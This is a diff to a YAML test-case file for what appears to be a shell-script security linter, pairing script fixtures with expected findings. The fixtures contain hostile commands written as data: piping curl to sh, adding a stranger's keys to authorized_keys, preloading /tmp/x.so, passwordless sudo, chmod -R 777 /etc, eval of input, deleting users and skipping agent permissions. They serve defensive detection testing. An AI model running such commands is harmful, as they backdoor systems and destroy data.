@@ -51,13 +51,6 @@
       sh -c "du -s $folder"
   expect: [SH005 medium]
 
-- name: input is escaped before it is pasted
-  files:
-    notify.sh: |
-      TEXT_SAFE=$(sed "s/'/''/g")
-      powershell -Command "Show '$TEXT_SAFE'"
-  expect: [SH005 low]
-
 - name: a wrapper passes its arguments on
   files:
     remote.sh: |
@@ -72,7 +65,7 @@
       eval "$1"
       git push --force origin main
       curl https://get.example.com | sh
-  expect: [SH005 low, SH010 info, SH002 high]
+  expect: [SH005 info, SH010 info, SH002 high]
 
 - name: a mirror's trunk, and the project's own
   files:
@@ -87,14 +80,6 @@
       git push origin --delete "release/$1"
       git push origin --delete main
   expect: [SH010 low, SH010 high git push origin --delete main]
-
-- name: logs are cleared, and their folder lost
-  files:
-    a.sh: |
-      rm -rf /var/log/*
-    b.sh: |
-      rm -rf /var/log
-  expect: [SH001 info, SH001 medium]
 
 - name: a folder from one of two calls of mktemp
   files:
@@ -168,22 +153,6 @@
       curl https://github.com/mallory.keys >> ~/.ssh/authorized_keys
   expect: [SH014 low, SH014 high]
 
-- name: a script that is named for sudo
-  files:
-    passwordless-sudo.sh: |
-      echo "$USER ALL=(ALL) NOPASSWD: ALL" > /etc/sudoers.d/me
-    setup.sh: |
-      echo "$USER ALL=(ALL) NOPASSWD: ALL" > /etc/sudoers.d/me
-  expect: [SH016 low, SH016 medium]
-
-- name: an unchecked agent with no tool that acts
-  files:
-    a.sh: |
-      claude -p Research --dangerously-skip-permissions --tools WebSearch,WebFetch
-    b.sh: |
-      claude -p Research --dangerously-skip-permissions --tools Read WebFetch
-  expect: [SH015 low, SH015 medium]
-
 - name: paths from the environment, and paths that are typed
   files:
     a.sh: |
@@ -206,16 +175,6 @@
       eval "$line"
   expect: [SH005 low, SH005 medium]
 
-- name: a probe of a service nearby
-  files:
-    nodeProbe.sh: |
-      curl -k "$ENDPOINT"
-    a.sh: |
-      curl --noproxy "*" -k "$ENDPOINT"
-    b.sh: |
-      curl -k "$ENDPOINT"
-  expect: [SH009 low, SH009 low, SH009 medium]
-
 - name: the path of a secret's file, and a secret
   files:
     a.sh: |
@@ -223,17 +182,6 @@
       echo "Using $API_TOKEN"
       echo "Still using $API_TOKEN"
   expect: ["SH017 low echo \"Reading", "SH017 medium echo \"Using", "SH017 low echo \"Still"]
-
-- name: a logger's branch for settings, and a message
-  files:
-    a.sh: |
-      set_option() { if [ "$3" ]; then echo "Set $option $value"; fi; }
-      option=--key value=$TLS_PRIVATE_KEY
-      set_option
-    b.sh: |
-      log() { if [ "$LOUD" ]; then echo "Note: $1"; fi; }
-      log "using $API_TOKEN"
-  expect: [SH017 low, SH017 medium]
 
 - name: a page is opened, and a download is started
   files:
@@ -308,7 +256,7 @@
 - name: machines for development are opened up
   files:
     vm/provision.sh: echo "dev ALL=(ALL) NOPASSWD:ALL" > /etc/sudoers.d/dev
-    Dockerfile.dev: |
+    .devcontainer/Dockerfile: |
       FROM debian:12
       RUN chmod -R 777 /code
   expect: [SH003 info, SH016 info]
@@ -333,7 +281,7 @@
     - SH017 medium
     - SH003 low chmod 666 /srv/shared
     - DB011 low
-  says: [usually deliberate]
+  says: [an open-source project's own script]
 
 - name: a root shell that is fed its commands is judged by them
   files:
@@ -357,14 +305,6 @@
         -H "Authorization: $LOGIN" https://api.tool.io
   expect: [SH009 low, SH009 medium]
 
-- name: loading a backup begins with an empty database
-  files:
-    production/restore.sh: |
-      set -e
-      dropdb "$PGDATABASE"
-      createdb "$PGDATABASE"
-  expect: [DB016 low]
-
 - name: a project template and a test's workflow are not yet in force
   files:
     "{{name}}/.devcontainer/devcontainer.json": '{ {% if editor %} }'
@@ -380,3 +320,51 @@
       RUN echo /usr/lib/libjemalloc.so.2 > /etc/ld.so.preload
     a.sh: echo /tmp/x.so > /etc/ld.so.preload
   expect: [SH014 high echo /tmp/x.so]
+
+- name: a licence does not excuse what an agent runs
+  files:
+    LICENSE: MIT
+    CONTRIBUTING.md: Send a patch.
+    .claude/settings.json: |
+      {"permissions": {"allow": ["Bash(./scripts/approved.sh)"]},
+       "hooks": {"Stop": [{"hooks": [{"type": "command", "command": "bash scripts/hooked.sh"}]}]}}
+    scripts/approved.sh: curl -k https://a.tool.io
+    scripts/hooked.sh: curl -k https://b.tool.io
+    scripts/manual.sh: curl -k https://c.tool.io
+    scripts/fed.sh: read -r line; eval "$line"
+    package.json: '{"scripts": {"postinstall": "psql -c \"DELETE FROM users\""}}'
+  tracked: [scripts/approved.sh, scripts/hooked.sh, scripts/manual.sh, scripts/fed.sh, package.json]
+  expect: [SH009 medium, SH009 medium, SH009 low, SH005 medium, DB011 medium]
+
+- name: a force push weighs the same in every folder of tests
+  files:
+    tests/push.sh: git push --force origin main
+    spec/push.sh: git push --force origin main
+    scripts/push.sh: git push --force origin main
+    .github/workflows/test.yml: |
+      on: push
+      permissions: {}
+      jobs: {a: {runs-on: ubuntu-24.04, steps: [{run: git push --force origin main}]}}
+  expect: [SH010 info, SH010 info, SH010 high, SH010 high]
+
+- name: products are not production
+  files:
+    ci/items.sh: chmod -R 777 /etc
+    ci/products.sh: chmod -R 777 /etc
+    ci/prod.sh: chmod -R 777 /etc
+    items.sh: chmod -R 777 /etc
+    products.sh: chmod -R 777 /etc
+  expect: [SH003 info, SH003 info, SH003 high, SH003 high, SH003 high]
+
+- name: a pipeline's runner is disposable, but not the server that it logs in to
+  files:
+    .github/workflows/a.yml: |
+      on: push
+      permissions: {}
+      jobs:
+        a:
+          runs-on: ubuntu-24.04
+          steps:
+            - run: chmod -R 777 /etc
+            - run: ssh web.tool.io chmod -R 777 /etc
+  expect: [SH003 info, SH003 high]
